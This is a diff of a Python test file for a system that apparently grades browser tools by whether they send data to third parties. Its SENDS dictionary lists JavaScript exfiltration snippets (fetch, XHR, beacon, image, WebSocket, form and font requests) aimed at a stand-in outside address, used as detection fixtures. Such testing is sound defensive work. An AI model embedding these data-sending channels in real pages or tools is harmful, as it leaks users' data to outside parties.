@@ -83,13 +83,14 @@ def test_a_script_that_the_site_redirects_to_a_third_party_is_not_the_sites(agen
 
 SENDS = {
     "fetch": "await fetch(AWAY + q, {mode: 'no-cors'}).catch(() => {})",
-    "fetch after a pause": "await new Promise((go) => setTimeout(go, 9)); fetch(AWAY).catch(() => {})",
+    "fetch after a pause": "await new Promise((go) => setTimeout(go, 9));"
+    "fetch(AWAY).catch(() => {})",
     "XHR": "const x = new XMLHttpRequest(); x.open('GET', AWAY + q); try { x.send() } catch {}",
     "beacon": "navigator.sendBeacon(AWAY, q)",
     "image": "new Image().src = AWAY + q",
     "WebSocket": "try { new WebSocket(AWAY.replace('http', 'ws')) } catch {}",
     "form": "const f = document.forms[0]; f.action = AWAY; f.submit()",
-    "style": "new FontFace('a', `url(${AWAY + q})`).load().catch(() => {}); await document.fonts.ready;"
+    "style": "new FontFace('a', `url(${AWAY + q})`).load().catch(() => {});"
     "await new Promise((go) => setTimeout(go, 1500))",
 }
 
@@ -135,7 +136,8 @@ def test_a_read_only_tool_that_writes_loses_green_even_if_it_registers_again(age
 
 def test_what_the_page_does_meanwhile_is_not_held_against_a_tool(agent, stranger):
     declare(agent.site, pin=[PIN])
-    ticking = f"setInterval(() => {{ document.body.append('.'); new Image().src = '{stranger.origin}' }}, 5)"
+    tick = f"document.body.append('.'); new Image().src = '{stranger.origin}'"
+    ticking = f"setInterval(() => {{ {tick} }}, 5)"
     script = LOOK.replace("BODY", "await fetch('/data')")
     answer = agent.open(script, script_tag(stranger, ticking)).call("look")
     assert (answer["tier"], answer.get("violation")) == ("green", None)
